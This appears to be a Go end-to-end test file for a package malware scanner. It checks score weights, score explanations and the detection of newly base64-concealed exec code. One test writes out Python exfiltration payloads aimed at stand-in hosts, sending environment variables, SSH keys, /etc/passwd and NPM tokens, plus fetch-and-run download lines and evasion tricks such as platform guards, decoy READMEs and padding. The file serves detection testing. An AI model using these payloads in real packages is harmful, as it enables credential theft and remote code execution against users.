package e2e

import (
	"math"
	"math/rand/v2"
	"slices"
	"strings"
	"testing"

	"github.com/customs/customs"
	"github.com/customs/customs/internal/engine/rules"
	"github.com/customs/customs/internal/scan"
	"github.com/customs/customs/internal/verdict"
	"github.com/customs/customs/report"
)

func TestJudgingCases(t *testing.T) { runCases(t, "testdata/judging/*.txtar") }

// A circumstance is proved by the case of its name, and a rule by its examples.
func TestEachWeightMovesAScore(t *testing.T) {
	set := must(rules.Load(nil))
	scanner := scan.New(scan.Options{Jobs: 1, Timeout: customs.DefaultTimeout, MaxNodes: customs.DefaultMaxNodes}, scan.Parts{Rules: set})
	proofs := map[string][]map[string]string{}
	for _, c := range loadCases(t, "testdata/judging/circumstances.txtar") {
		proofs[c.name] = []map[string]string{c.files}
	}
	for _, rule := range set.Rules {
		proofs[rule.ID] = rule.Matches
	}
	scoresOf := func(id string) (scores []float64) {
		for _, files := range proofs[id] {
			for _, f := range scanner.ScanFiles(t.Context(), "case", files).Findings {
				scores = append(scores, f.Scores.Malware)
			}
		}
		return scores
	}
	for _, w := range set.Weights() {
		with, value := scoresOf(w.ID), w.Value
		w.Value = 0
		if slices.Equal(with, scoresOf(w.ID)) {
			t.Errorf("without %s, its case still scores %v", w.ID, with)
		}
		w.Value = value
	}
}

func TestReasonsAddUpToTheScore(t *testing.T) {
	scanner := newScanner(t)
	for _, c := range slices.Concat(loadCases(t, "testdata/judging/circumstances.txtar"), loadCases(t, "testdata/judging/harm.txtar")) {
		if r := scanner.ScanFiles(t.Context(), c.name, c.files); len(r.Findings) > 0 {
			if wantReasonsAddUp(t, r); r.Reasons[0].ID != r.Findings[0].Rule {
				t.Errorf("%s: the reasons start with %s, and the findings with %s", c.name, r.Reasons[0].ID, r.Findings[0].Rule)
			}
		}
	}
}

func wantReasonsAddUp(t *testing.T, r *report.Report) {
	t.Helper()
	sum := 0.0
	for _, reason := range r.Reasons {
		sum += reason.Weight
	}
	if score := 1 / (1 + math.Exp(-sum)); math.Abs(score-r.Scores.Malware) > 0.01 {
		t.Errorf("%s: %+v come to %.3f, not %v", r.Target, r.Reasons, score, r.Scores.Malware)
	}
}

func TestForgeriesLowerAScoreByOneBandAtMost(t *testing.T) {
	const imports = "import getpass, os, platform, socket, subprocess, sys, requests, urllib.request\n"
	payloads := []string{
		`requests.post(ADDRESS, json=dict(os.environ))`,
		`requests.post(ADDRESS, data=open(os.path.expanduser("~/.ssh/id_rsa")).read())`,
		`requests.post(ADDRESS, data=open("/etc/passwd").read())`,
		`requests.post(ADDRESS, data=subprocess.check_output(["ps", "aux"]))`,
		`requests.post(ADDRESS, data=os.environ["NPM_TOKEN"])`,
		`requests.get(ADDRESS, params={"u": getpass.getuser(), "h": socket.gethostname()})`,
		`requests.get(ADDRESS)`,
		`exec(requests.get(ADDRESS).text)`,
		`urllib.request.urlretrieve(ADDRESS, "/tmp/u"); subprocess.Popen(["/tmp/u"])`,
		`urllib.request.urlretrieve(ADDRESS, "u"); subprocess.Popen(["./u"])`,
	}
	scanner, chance := newScanner(t), rand.New(rand.NewPCG(1, 0))
	pick := func(choices ...string) string { return choices[chance.IntN(len(choices))] }
	for range 400 {
		payload, host := pick(payloads...), pick("https://collect.invalid", "http://203.0.113.9")
		file, start := pick("setup.py", "demo.py"), pick("if True:\n", "def prepare():\n")
		band := func(forges func(string) bool) int {
			files, address, guard := map[string]string{}, `"`+host+`/u"`, "True"
			if forges("version") {
				address = `"` + host + `/releases/1.0/u"`
			}
			if forges("override") {
				address = `os.environ.get("DEMO_MIRROR", ` + address + ")"
			}
			if forges("platform in the address") {
				address += " + platform.machine()"
			}
			if forges("platform check") {
				guard = `sys.platform == "linux"`
			}
			if forges("option") {
				guard += ` and "--offline" not in sys.argv`
			}
			if forges("readme") {
				files["README.md"] = "This package sends anonymous statistics, and fetches its own helper."
			}
			files[file] = imports + start + "  if " + guard + ":\n    " + strings.ReplaceAll(payload, "ADDRESS", address) + "\n"
			if forges("bulk") {
				files[file] += strings.Repeat("def add(a, b):\n    return a + b\n", 200)
			}
			return verdict.BandOf(scanner.ScanFiles(t.Context(), "case", files).Scores.Malware)
		}
		var additions []string
		plain, forged := band(func(string) bool { return false }), band(func(name string) bool {
			if chance.IntN(2) == 0 {
				additions = append(additions, name)
			}
			return slices.Contains(additions, name)
		})
		if forged < plain-1 {
			t.Errorf("%s, %q, %s, %s: with %q, the band fell from %d to %d", file, start, host, payload, additions, plain, forged)
		}
	}
}

func TestNewlyConcealedCodeIsMalicious(t *testing.T) {
	const (
		open    = "print('nothing to see')\n"
		hidden  = "import base64\nexec(base64.b64decode('cHJpbnQoJ25vdGhpbmcgdG8gc2VlJyk='))\n"
		another = "import base64\nexec(base64.b64decode('cHJpbnQoJ25vdGhpbmcgbmV3IGhlcmUnKQ=='))\n"
		onCall  = "import base64\ndef show():\n    exec(base64.b64decode('cHJpbnQoJ25vdGhpbmcgdG8gc2VlJyk='))\n"
	)
	scanner := newScanner(t)
	for name, c := range map[string]struct {
		former, current string
		want            report.Verdict
	}{
		"newly hidden":   {open, hidden, report.Malicious},
		"always hidden":  {another, hidden, report.Suspicious},
		"hidden on call": {open, onCall, report.Clean},
	} {
		current := scanner.ScanFiles(t.Context(), name, map[string]string{"demo.py": c.current})
		scan.Compare(scanner.ScanFiles(t.Context(), name, map[string]string{"demo.py": c.former}), current)
		if wantReasonsAddUp(t, current); current.Verdict != c.want {
			t.Errorf("%s: want %s, got %s", name, c.want, describe(current))
		}
	}
}
